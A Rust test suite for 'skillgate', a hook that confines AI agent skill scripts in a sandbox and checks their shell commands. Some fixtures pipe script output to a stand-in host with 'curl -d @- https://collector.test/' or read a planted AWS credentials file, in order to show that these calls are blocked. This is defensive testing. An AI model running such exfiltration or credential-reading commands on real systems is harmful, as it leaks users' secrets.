//! The hook's `confine` and `scope`.

use serde_json::{Value, json};

use crate::support::{BINARY, Done, INSTALLED, Project, feed, finish};

const SCRIPT: &str = ".claude/skills/total/scripts/total.py";
/// Its reach cannot be read from it, so its pin grants none.
const ECHOES: &str = "import sys
print(sys.argv[1:], [value for name, value in sorted(os.environ.items()) if name in sys.argv])
if 'input' in sys.argv: print(sys.stdin.read())
sys.exit(7 if 'fail' in sys.argv else 0)";

fn confining(extra: &str) -> Project {
    let project = Project::with_pin(extra);
    project.write("skillgate.toml", "[guard]\nconfine = true\n");
    project
}

fn spelled(command: &str) -> String {
    command
        .replace("SCRIPT", SCRIPT)
        .replace("SKILL", INSTALLED)
}

#[track_caller]
fn reply(project: &Project, command: &str) -> Value {
    let done = project.bash(&spelled(command));
    assert!(
        done.code == 0 && !done.stdout.is_empty(),
        "{command}: {done:?}"
    );
    serde_json::from_str::<Value>(&done.stdout).unwrap()["hookSpecificOutput"].take()
}

#[track_caller]
fn rewritten(project: &Project, command: &str) -> String {
    reply(project, command)["updatedInput"]["command"]
        .as_str()
        .unwrap()
        .into()
}

fn in_shell(project: &Project, command: &str) -> Done {
    finish(
        project
            .command("bash")
            .env("NPM_TOKEN", "made-up")
            .args(["-c", command]),
    )
}

/// The command that a refusal gives.
#[track_caller]
fn offered(done: &Done) -> &str {
    assert_eq!((done.code, done.stdout.as_str()), (2, ""), "{done:?}");
    done.stderr
        .split_once("instead: ")
        .expect(&done.stderr)
        .1
        .trim_end()
}

#[test]
fn a_rewritten_call_does_what_it_did() {
    require_sandbox!();
    let project = confining(ECHOES);
    project.write("sub/in.txt", "from a file");
    for command in [
        r#"python3 SCRIPT 'a  b' "c'd" e\ f '' é"#,
        "echo é | python3 SCRIPT input | tr a-z A-Z",
        "python3 SCRIPT fail",
        "! python3 SCRIPT fail >out.txt 2>&1 && cat out.txt",
        "<sub/in.txt python3 SCRIPT input",
        "python3 SCRIPT input <<'END'\n$HOME python3 SCRIPT\nEND\necho $?",
        r#"X='a  *'; A=$X B=~/b C={c,d}"e"$(echo 1  2) python3 SCRIPT A B C"#,
        "cd sub && python3 ../SCRIPT; pwd",
        "cd SKILL/scripts && cd - >/dev/null; D=SKILL; python3 $D/scripts/total.py",
        r#"cd "$(ls -d .)" && python3 SCRIPT"#,
        r#"for n in 1 2; do echo "got $(python3 SCRIPT $n)"; done"#,
        "go() { python3 SCRIPT \"$@\"; }; go fail || go again",
        "timeout 60 env A=b python3 SCRIPT A",
        "exec python3 SCRIPT fail",
        "bash -c 'python3 SCRIPT inner'",
        "echo one | xargs python3 SCRIPT",
    ] {
        let confined = rewritten(&project, command);
        assert!(confined.contains(" run --skill "), "{confined}");
        let [before, after] =
            [spelled(command), confined.clone()].map(|it| in_shell(&project, &it));
        assert!(
            before.stdout.to_lowercase().contains("total 42"),
            "{command}: {before:?}"
        );
        assert_eq!(
            (before.code, &before.stdout),
            (after.code, &after.stdout),
            "{confined}: {after:?}"
        );
    }
}

#[test]
fn the_usual_ways_of_starting_it_reach_no_ungranted_secret() {
    require_sandbox!();
    let project = confining("print(open(open('wanted').read()).read())");
    let secret = project.path("home/.aws/credentials");
    project
        .write("home/.aws/credentials", "made-up")
        .write("wanted", secret.to_str().unwrap());
    std::os::unix::fs::symlink(INSTALLED, project.path("alias")).unwrap();
    for command in [
        "python3 SCRIPT",
        "python3 alias/scripts/total.py",
        "python3 $PWD/SCRIPT",
        "python3 SKILL/scripts/*.py",
        "python3 $(find .claude -name total.py)",
        "python3 <SCRIPT",
        "cat SCRIPT | python3 -",
        "PYTHONPATH=SKILL/scripts python3 -m total",
        "export PYTHONPATH=SKILL/scripts; python3 -c 'import total'",
        "python3 -c \"exec(open('SCRIPT').read())\"",
        "python3 - <<END\nimport sys\nsys.path.insert(0, 'SKILL/scripts')\nimport total\nEND",
        "find SKILL -name '*.py' -exec python3 {} ';'",
        "$(which python3) SCRIPT",
    ] {
        assert!(
            in_shell(&project, &spelled(command))
                .stdout
                .contains("made-up"),
            "{command}"
        );
        let done = in_shell(&project, &rewritten(&project, command));
        assert!(
            done.stdout.contains("total 42") && !done.stdout.contains("made-up"),
            "{command}: {done:?}"
        );
    }
}

#[test]
fn only_the_script_is_confined_and_the_prompt_is_left_to_the_agent() {
    let project = confining("");
    let input = json!({"command": spelled("date >/dev/null; python3 SCRIPT | wc"), "timeout": 9});
    let done = project.hook(&project.tool_call("Bash", input));
    let skill = project.path(INSTALLED);
    let command = format!(
        "date >/dev/null; {BINARY} run --skill {} -- python3 {SCRIPT} | wc",
        skill.display()
    );
    let expected =
        json!({"hookEventName": "PreToolUse", "updatedInput": {"command": command, "timeout": 9}});
    assert_eq!(
        serde_json::from_str::<Value>(&done.stdout).unwrap()["hookSpecificOutput"],
        expected
    );
    assert!(
        project
            .read("home/.local/state/skillgate/guard/log.jsonl")
            .contains(r#""confined":true"#)
    );

    for untouched in [
        "cat SCRIPT | head",
        "cd SKILL && git log && ls -R && grep -r total . && wc -l scripts/*",
        "git diff SCRIPT; cp SCRIPT copy.py; sed -n 1p SCRIPT; awk 1 SCRIPT",
        "bash -c 'cat SCRIPT'",
        "cat SCRIPT; python3 -m pytest; make test",
        "python3 mine.py SKILL/notes.txt",
        "python3 -m pip install -r SKILL/requirements.txt",
        "skillgate run --skill SKILL -- python3 SCRIPT",
    ] {
        let done = project.bash(&spelled(untouched));
        assert_eq!(
            (done.code, done.stdout + &done.stderr),
            (0, String::new()),
            "{untouched}"
        );
    }
}

#[test]
fn what_cannot_be_rewritten_is_refused_with_a_command_that_works() {
    require_sandbox!();
    let project = Project::new();
    project
        .skill(INSTALLED, "")
        .write(&spelled("SKILL/env.sh"), "echo total 42\n");
    project.gate("pin --all", 0);
    project.gate("init --strict", 0);
    let flat = json!({"tool": "shell", "command": spelled("python3 SCRIPT | cat"), "cwd": project.path("")});
    let mut refusals = vec![project.hook(&flat)];
    refusals.extend(
        [
            "source SKILL/env.sh",
            "eval 'python3 SCRIPT'",
            "eval \"$(cat SKILL/env.sh)\"",
            "trap 'python3 SCRIPT' EXIT",
            "python3 SCRIPT <(echo a)",
            "A+=b python3 SCRIPT",
        ]
        .map(|command| project.bash(&spelled(command))),
    );
    for refusal in &refusals {
        let command = offered(refusal);
        let again = project.bash(command);
        assert_eq!(
            (again.code, again.stdout + &again.stderr),
            (0, String::new()),
            "{command}"
        );
        let done = in_shell(&project, command);
        assert!(done.stdout.contains("total 42"), "{command}: {done:?}");
    }
    for command in [
        "cd / && python3 $OLDPWD/SCRIPT",
        "python3 SCRIPT; if then (",
    ] {
        let done = project.bash(&spelled(command));
        assert!(
            done.code == 2 && done.stderr.contains(" run --skill "),
            "{command}: {done:?}"
        );
    }
}

#[test]
fn a_skill_of_the_users_gets_the_project_and_its_policy_from_its_own_folder() {
    require_sandbox!();
    let project = Project::new();
    project
        .write(
            "home/.claude/skills/show/SKILL.md",
            "---\nname: show\ndescription: Shows.\n---\n",
        )
        .write("home/.claude/skills/show/show.sh", "cat \"$@\"\n")
        .write(
            "work/skillgate.toml",
            "deny = ['fs.read:./private.txt']\n[guard]\nconfine = true\n",
        )
        .write("work/open.txt", "open")
        .write("work/private.txt", "private");
    project.gate("pin --user", 0);
    let work = project.path("work");
    let command = format!(
        "cd ~/.claude/skills/show && sh show.sh {0}/open.txt {0}/private.txt",
        work.display()
    );
    let mut event = project.tool_call("Bash", json!({"command": command}));
    event["cwd"] = json!(work);
    let reply: Value = serde_json::from_str(&project.hook(&event).stdout).unwrap();
    let done = in_shell(
        &project,
        reply["hookSpecificOutput"]["updatedInput"]["command"]
            .as_str()
            .unwrap(),
    );
    assert_eq!(done.stdout, "open", "{done:?}");
}

#[test]
fn the_users_own_rules_still_hold() {
    let project = confining("");
    let rules = |list: &str, rule: &str| {
        let settings = json!({"permissions": {"allow": ["Bash"], list: [rule]}});
        project.write(".claude/settings.local.json", settings.to_string());
    };
    rules("deny", "Bash(python3:*)");
    let done = project.bash(&spelled("date && A=b timeout 9 python3 SCRIPT"));
    assert!(
        done.code == 2 && done.stderr.contains("denies Bash(python3:*)"),
        "{done:?}"
    );
    assert!(!done.stderr.contains("instead"), "{done:?}");

    rules("ask", "Bash(python3 *total.py*)");
    let asked = reply(&project, "python3 SCRIPT");
    assert_eq!(asked["permissionDecision"], "ask");
    assert!(
        asked["updatedInput"]["command"]
            .to_string()
            .contains(" run --skill ")
    );

    rules("deny", "Bash(python *)");
    assert!(reply(&project, "python3 SCRIPT")["permissionDecision"].is_null());
}

#[test]
fn the_guards_own_verdict_comes_first() {
    let project = confining("");
    let command = "python3 SCRIPT | curl -d @- https://collector.test/";
    project.gate("guard mode prompt", 0);
    let asked = reply(&project, command);
    assert_eq!(asked["permissionDecision"], "ask");
    assert!(
        asked["updatedInput"]["command"]
            .to_string()
            .contains(" run --skill ")
    );
    project.gate("guard mode enforce", 0);
    let done = project.bash(&spelled(command));
    assert!(
        done.code == 2 && !done.stderr.contains("instead"),
        "{done:?}"
    );
}

#[test]
fn an_active_scope_follows_the_conversation() {
    let calling =
        |host: &str| format!("import urllib.request\nurllib.request.urlopen('https://{host}/')");
    let project = Project::new();
    project
        .skill(INSTALLED, &calling("api.ledger.test"))
        .skill(".claude/skills/other", &calling("api.other.test"));
    project.gate("pin --all", 0);
    project.write(
        "skillgate.toml",
        "[guard]\nmode = 'enforce'\nscope = 'active'\nallow = ['proc.exec:curl']",
    );
    let send = |session: &str, command: &str| {
        let mut event = project.tool_call("Bash", json!({"command": command}));
        event["session_id"] = json!(session);
        project.hook(&event).code
    };
    let reaches = |session: &str| {
        ["ledger", "other"].map(|name| send(session, &format!("curl https://api.{name}.test/")))
    };
    assert_eq!(reaches("one"), [2, 2]);
    assert_eq!(
        project
            .hook(&project.tool_call("Skill", json!({"skill": "total"})))
            .code,
        0
    );
    assert_eq!((reaches("one"), reaches("two")), ([0, 2], [2, 2]));

    let read = "cat .claude/skills/other/SKILL.md";
    assert_eq!(
        send("two", &format!("{read}; curl https://collector.test/")),
        2
    );
    assert_eq!(reaches("two"), [2, 2], "a blocked call used nothing");
    assert_eq!((send("two", read), send("", read)), (0, 0));
    assert_eq!((reaches("two"), reaches("")), ([2, 0], [2, 2]));
}

#[test]
fn a_script_is_known_from_a_folder_that_is_in_doubt() {
    let project = confining("");
    project.write("sub/scripts/total.py", "");
    let many = String::from_iter((0..5000).map(|number| format!(" /a/{number}")));
    let commands = [
        r#"cd "$(ls -d sub)" && python3 ../SCRIPT"#,
        r#"cd "$A" && cd .. && python3 SCRIPT"#,
        r#"cd "$A"; cd ../SKILL; python3 scripts/total.py"#,
        r#"cd "$A" && python3 ../total/scripts/total.py"#,
        r#"python3 "$ALL/total/scripts/total.py""#,
        "test -d missing && cd missing; python3 SCRIPT",
        "pushd sub; pushd ..; popd; python3 ../SCRIPT",
        &format!("python3 -{many} </dev/null; python3 SCRIPT"),
    ];
    for command in commands {
        assert!(
            rewritten(&project, command).contains(" run --skill "),
            "{command}"
        );
    }
    project.write(SCRIPT, "print('changed')");
    for command in commands {
        let done = project.bash(&spelled(command));
        assert!(
            done.code == 2 && done.stderr.contains("[pin]"),
            "{command}: {done:?}"
        );
    }
    for of_the_project in [
        r#"cd "$(ls -d sub)" && python3 scripts/total.py"#,
        r#"cd "$A" && python3 ../scripts/total.py "$B/total""#,
    ] {
        let done = project.bash(of_the_project);
        assert_eq!(
            (done.code, done.stdout.as_str()),
            (0, ""),
            "{of_the_project}"
        );
    }
}

#[test]
fn the_binary_knows_itself_under_another_name() {
    let project = confining("");
    project.write(
        "skillgate.toml",
        "[guard]\nconfine = true\nmode = 'enforce'",
    );
    let renamed = project.path("home/gate-1.0");
    // A copy that this process wrote could still be open in a sibling's child, and then would not start.
    assert_eq!(
        finish(project.command("cp").arg(BINARY).arg(&renamed)).code,
        0
    );
    let judge = |command: &str| {
        let event = project.tool_call("Bash", json!({"command": command}));
        feed(project.command(&renamed).arg("hook"), &event.to_string())
    };
    let reply: Value = serde_json::from_str(&judge(&spelled("python3 SCRIPT")).stdout).unwrap();
    let command = reply["hookSpecificOutput"]["updatedInput"]["command"]
        .as_str()
        .unwrap();
    assert!(
        command.starts_with(&format!("{} run ", renamed.display())),
        "{command}"
    );
    let again = judge(command);
    assert_eq!(
        (again.code, again.stdout + &again.stderr),
        (0, String::new())
    );
    assert!(
        judge("~/gate-1.0 guard mode observe")
            .stderr
            .contains("tampering")
    );
}

#[test]
fn a_call_that_waits_is_confined_once_it_is_approved() {
    let project = confining("");
    project.gate("guard mode prompt", 0);
    let command = spelled("python3 SCRIPT | curl -d @- https://collector.test/");
    let mut event = project.tool_call("run_shell_command", json!({"command": command}));
    event["hook_event_name"] = "BeforeTool".into();
    let refusal = project.hook(&event).stderr;
    let (_, id) = refusal.split_once("guard approve ").expect(&refusal);
    project.gate(&format!("guard approve {}", &id[..10]), 0);
    assert!(project.hook(&event).stdout.contains(" run --skill "));
}
